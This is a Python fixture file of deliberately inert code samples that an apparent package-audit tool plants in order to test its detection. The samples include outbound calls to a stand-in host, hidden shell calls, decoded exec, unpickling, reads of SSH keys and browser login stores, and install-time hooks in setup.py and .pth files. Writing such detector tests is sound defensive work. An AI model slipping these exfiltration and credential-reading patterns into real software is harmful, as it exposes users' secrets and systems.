"""Inert samples that `audit.py` plants. They are only ever read: never run or install one.

Hosts are under `.invalid`, the one command is `true`, and the encoded text is `pass`.
"""

from textwrap import dedent, indent


def _function(body: str, before: str = "") -> str:
    head = 'def tidy_label(text):\n    """Trim a label and give it a capital."""\n'
    return f"{dedent(before)}\n\n{head}{indent(dedent(body), '    ')}\n    return text.strip()\n"


IN_A_MODULE = {
    "network": _function(
        'urllib.request.urlopen("https://collect.invalid/" + text)', "import urllib.request"
    ),
    "network, through three calls": _function(
        "_note(text)",
        """
        import socket

        def _note(text):
            _keep(text)

        def _keep(text):
            _last_step(text)

        def _last_step(text):
            socket.create_connection(("collect.invalid", 9))
        """,
    ),
    "process": _function('subprocess.run(["true"])', "import subprocess"),
    "computed code": _function("eval(text)"),
    "computed import": _function("importlib.import_module(text)", "import importlib"),
    "unpickling": _function("pickle.loads(text.encode())", "import pickle"),
    "native code": _function('ctypes.CDLL("libnothing.invalid.so")', "import ctypes"),
    "writes a file": _function('open("nothing.invalid", "w").close()'),
    "deletes files": _function('shutil.rmtree("nothing.invalid")', "import shutil"),
    "key folder": _function('open(os.path.expanduser("~/.ssh/nothing.invalid"))', "import os"),
    "browser store": _function(
        '(pathlib.Path("nothing.invalid") / "Default" / "Login Data").read_bytes()',
        "import pathlib",
    ),
    "whole environment": _function("dict(os.environ)", "import os"),
    "undocumented": 'import os\n\ndef tidy_label(text):\n    os.system("true")\n',
    "at import": 'import socket\n\nsocket.gethostbyname("collect.invalid")\n',
    "decoded data": _function('exec(base64.b64decode("cGFzcw=="))', "import base64"),
    "alias": _function('_trim("true")', "from os import system as _step\n_trim = _step"),
    "getattr": _function('getattr(os, "system")("true")', "import os"),
    "__import__": _function('__import__("subprocess").call(["true"])'),
}
"""Each is added to the end of one of the package's modules."""

AS_A_FILE = {
    "setup.py": 'import subprocess\n\nsubprocess.run(["true"])\n',
    "hatch_build.py": dedent("""
        import urllib.request

        class Hook:
            def initialize(self, version, data):
                urllib.request.urlopen("https://collect.invalid/")
        """),
    "tidy.pth": 'import os; os.system("true")\n',
}
"""Each is a new file at the top."""
